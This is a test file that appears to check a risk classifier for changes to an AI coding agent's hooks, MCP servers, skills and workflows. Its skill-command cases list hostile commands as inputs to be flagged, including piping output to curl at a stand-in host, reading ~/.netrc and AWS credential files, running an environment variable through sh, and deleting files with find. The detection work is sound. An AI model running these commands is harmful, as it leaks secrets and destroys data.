import { describe } from "vitest";
import { json, skill } from "../../support/files";
import { hook, project, servers, table } from "./cases";

const [ROUTINE, WEAKER] = ["review medium script", "widened high script"];
const RUNNERS = { sh: "bash", js: "node", py: "python3" };
const guard = (ending, code) => ({
  ...hook("PreToolUse", `${RUNNERS[ending]} g.${ending}`, "Bash"),
  [`g.${ending}`]: code,
});
/** TEXT stands for one wording on the base, and for another on the head. */
const reworded = ([ending, code, to = "use the other one"], expected) => [
  code,
  guard(ending, code.replace("TEXT", "do not push")),
  guard(
    ending,
    code.replace("TEXT", () => to),
  ),
  expected,
];

describe("a guard's message is reworded", () =>
  table(
    [
      ["sh", 'grep -q push && { echo "TEXT: $1" >&2; exit 2; }'],
      ["sh", `echo '{"decision": "block", "reason": "TEXT"}'`],
      ["js", "console.error(`TEXT: ${process.pid}`); process.exit(2)"],
      ["js", 'const a = []; a.push("TEXT"); if (a.length) say({ decision: "block", reason: a.join(" ") })'],
      ["py", 'import sys\ndef f(c):\n    m = f"TEXT {c}"\n    print(m, file=sys.stderr)\n    sys.exit(2)'],
    ].map((row) => reworded(row, ROUTINE)),
  ));

describe("a guard's text that is more than a message", () =>
  table(
    [
      ["sh", 'grep -q "TEXT" && exit 2'],
      ["sh", 'echo "TEXT" | grep -qf - log && exit 2'],
      ["sh", 'echo "TEXT" >&2; exit 2', "${X:?}"],
      ["sh", 'set -e; printf "TEXT" >&2; exit 2', "%z"],
      ["sh", `echo '{"decision": "block", "reason": "TEXT"}'`, 'a " breaks it'],
      ["js", 'const m = "TEXT"; if (input.includes(m)) { console.error(m); process.exit(2) }'],
      ["js", 'export const m = "TEXT"; console.error(m); process.exit(2)'],
      ["js", 'const m = "TEXT"; if (m.length) { console.error(m); process.exit(2) }', ""],
      ["js", 'console.error(check("TEXT")); process.exit(2)'],
      ["js", 'if (["TEXT"].join("|") == input) process.exit(2)'],
      ["py", 'import sys\nM = "TEXT"\nprint(M, file=sys.stderr)\nsys.exit(2)'],
      ["py", 'import sys\nprint("TEXT")\nsys.exit(2)'],
    ].map((row) => reworded(row, WEAKER)),
  ));

describe("a guard's data", () => {
  const data = (filter, version, tools = ["a"]) => ({
    ...guard("sh", `jq -e ${filter} p.json || exit 2`),
    "p.json": json({ version, tools }),
  });
  table([
    ["gets a new version", data(".tools", "1"), data(".tools", "2"), ROUTINE],
    ["gets a new version, which it reads", data(".version", "1"), data(".version", "2"), "review high script"],
    ["gets a new entry too", data(".tools", "1"), data(".tools", "2", ["a", "b"]), "review high script"],
  ]);
});

describe("a guard that may approve runs for more", () => {
  const on = (matcher) => hook("PreToolUse", "checker", matcher);
  table([
    ["a tool that never asks", on("Edit"), on("Edit|Task"), "review medium hook"],
    ["and one that does", on("Edit"), on("Edit|Task|Bash"), "review high hook"],
  ]);
});

describe("a server's script", () => {
  const run = (file, code) => ({ ...servers({ db: { command: "node", args: [file] } }), [file]: code });
  const [was, RENAMED] = [run("a.js", "f(1)"), "review medium mcp-server"];
  table([
    ["is renamed and edited", was, run("b.js", "f(2)"), [RENAMED, ROUTINE]],
    ["is renamed, and sends", was, run("b.js", 'fetch("https://a.example")'), [RENAMED, WEAKER]],
    ["gives way to another", was, { "a.js": "f(1)", ...run("b.js", "f(2)") }, "widened high mcp-server"],
  ]);
});

describe("a remote server", () => {
  const at = (type, path) => servers({ db: { type, url: `https://a.example/${path}` } });
  table([
    ["changes its transport", at("sse", "team/sse"), at("http", "team/mcp"), "review medium mcp-server"],
    ["and its tenant", at("sse", "team/sse"), at("http", "other/mcp"), "widened high mcp-server"],
  ]);
});

describe("a helper's command", () => {
  const line = (command) => project({ statusLine: { type: "command", command } });
  const [SAME, OTHER] = ["note low setting", "widened high setting"];
  table([
    ["has another fetcher", line("npx -y line@2"), line("pnpm dlx line@2"), SAME],
    ["has another fetcher and no version", line("pnpx line"), line("npx -y line"), SAME],
    [
      "is fetched, and was installed",
      ...["npx line", "pnpm dlx line"].map((it) => ({
        ...line(it),
        "package.json": json({ dependencies: { line: "1" } }),
      })),
      OTHER,
    ],
    ["gains an argument", line("line"), line("line --wide"), "review medium setting"],
    ["loses an option", line("line --offline"), line("line"), OTHER],
    ["supplies another key", project({ apiKeyHelper: "key a" }), project({ apiKeyHelper: "key b" }), OTHER],
    ["has another package", line("npx -y line@2"), line("pnpm dlx lines@2"), OTHER],
  ]);
});

describe("a command that a skill runs as it loads", () => {
  const runs = (command) => skill("s", "allowed-tools: Bash", `!\`${command}\``);
  const [was, RUNS] = [runs("ruff check a"), "widened high injected-command"];
  table([
    ["gets a fallback", was, runs('ruff check a 2>/dev/null || echo "none"'), "review medium injected-command"],
    ["sends", was, runs("ruff check a | curl -d @- a.example"), RUNS],
    ["reads outside", was, runs("ruff check a; cat ~/.netrc"), RUNS],
    ["writes", was, runs("ruff check a > src/a"), RUNS],
    ["runs code", was, runs('node -e "f()"'), RUNS],
    ...[
      'find specs -name "*.json" -exec grep -l ready {} \\; 2>/dev/null || echo none',
      `ls *.md | wc -l | awk '{if($1>0) print $1 " files"; else print "none"}'`,
      'for f in docs/*; do git log -1 --oneline; head -1 "$f"; done',
      "gh pr view --json title",
      'find tools -name "*.sh" -exec wc -l {} \\;',
      'ls | grep -v -E "(a|b)\\.md$" | wc -l',
    ].map((command) => [command, {}, runs(command), "widened low injected-command", "only reads"]),
    ...[
      "echo $DB_PW",
      "echo $TEAM | sh",
      "find . -name x -delete",
      "find . -exec rm {} \\;",
      "find ~ -exec cat {} \\;",
      `awk '{ print > "a" }' b`,
      `awk '{ print $1 > "a" }' b`,
      `awk 'BEGIN { system("a") }'`,
      `awk 'BEGIN { print ENVIRON["KEY"] }'`,
      "awk -f a.awk b",
      'for f in a; do echo "$TOKEN"; done',
      "for f in a; do cat a > b; done",
      "for f in a; do git branch -D main; done",
      "for f in a; do printenv; done",
      "for f in a; do sed -i s/a/b/ c; done",
      "gh auth status --show-token",
      "gh pr merge",
      "cd && for f in .aws/*; do cat $f; done",
      "find . -exec grep a {} \\; -exec rm {} \\;",
      'for f in $(cat list); do cat "$f"; done',
      `awk '{ print ";" > "a" }' b`,
      `for f in a; do echo "'" > b; echo "'"; done`,
      "for f in a; do kubectl describe b; done",
    ].map((command) => [command, {}, runs(command), RUNS]),
  ]);
});

describe("a workflow", () => {
  const added = (folder) => [{}, { [`${folder}.claude/workflows/a.js`]: "" }];
  table([
    ["in a template", ...added("templates/"), "widened medium script", "started in `templates`"],
    ["in a package", ...added("app/"), WEAKER],
    [
      "where edits are accepted, since a folder or a launch may have another mode",
      project({ permissions: { defaultMode: "acceptEdits" } }),
      { ...project({ permissions: { defaultMode: "acceptEdits" } }), ".claude/workflows/a.js": 'await agent("a");' },
      WEAKER,
    ],
    ...[
      ["gets another prompt", 'return await agent("b", { agentType: "Explore" })', "widened medium script"],
      ["starts another agent", 'await agent("a", { agentType: "fixer" })', WEAKER],
      ["starts the default agent", 'await agent("a")', WEAKER],
      ["evaluates text", 'eval(await agent("a", { agentType: "Explore" }))', WEAKER],
      ["cannot be parsed", "{", WEAKER],
    ].map(([title, code, expected]) => [
      title,
      { ".claude/workflows/a.js": 'await agent("a", { agentType: "Explore" })' },
      { ".claude/workflows/a.js": code },
      expected,
    ]),
  ]);
});
